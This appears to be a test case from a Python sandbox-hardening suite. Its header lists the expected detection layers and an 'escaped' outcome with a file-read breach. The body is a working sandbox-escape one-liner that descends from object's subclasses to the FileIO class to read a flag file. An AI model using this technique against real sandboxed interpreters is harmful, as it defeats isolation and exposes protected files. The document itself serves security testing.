# ---
# title: Descend from object to the raw file class
# class: sandbox-escape
# severity: high
# expect:
#   hardened: {chain: ["ast:attribute.blocked", "preamble:attribute.guarded", "landlock:fs.read"], end: escaped, breaches: [read]}
#   reference: {chain: ["ast:attribute.blocked", "landlock:fs.read"], end: escaped, breaches: [read]}
# ---
# FileIO is two steps below a class that every interpreter has, and needs no function's globals.
[raw("/opt/app-root/flag.txt").read() for base in ().__class__.__base__.__subclasses__() if base.__name__ == "_IOBase" for kind in base.__subclasses__() for raw in kind.__subclasses__() if raw.__name__ == "FileIO"]
